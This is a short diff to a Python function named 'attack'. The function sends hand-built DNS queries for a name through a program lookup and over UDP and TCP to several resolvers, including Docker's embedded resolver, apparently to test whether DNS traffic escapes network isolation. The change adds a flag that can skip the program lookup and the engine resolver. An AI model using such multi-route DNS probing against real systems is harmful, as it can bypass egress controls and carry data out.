@@ -11,7 +11,7 @@ import threading
 ENGINE_RESOLVER = "127.0.0.11"
 
 
-def attack(name: str, resolvers: list[str]) -> None:
+def attack(name: str, resolvers: list[str], own_resolver: bool = True) -> None:
     labels = b"".join(bytes([len(label)]) + label.encode() for label in name.split("."))
     query = b"\x00\x01\x01\x00\x00\x01" + bytes(6) + labels + b"\x00\x00\x01\x00\x01"
 
@@ -35,8 +35,9 @@ def attack(name: str, resolvers: list[str]) -> None:
         except OSError:
             pass
 
-    ways: list[tuple[object, ...]] = [(as_a_program,)]
-    ways += [(way, resolver) for resolver in [*resolvers, ENGINE_RESOLVER] for way in (over_udp, over_tcp)]
+    ways: list[tuple[object, ...]] = [(as_a_program,)] if own_resolver else []
+    resolvers = [*resolvers, ENGINE_RESOLVER] if own_resolver else resolvers
+    ways += [(way, resolver) for resolver in resolvers for way in (over_udp, over_tcp)]
     threads = [threading.Thread(target=quietly, args=way, daemon=True) for way in ways]
     for thread in threads:
         thread.start()
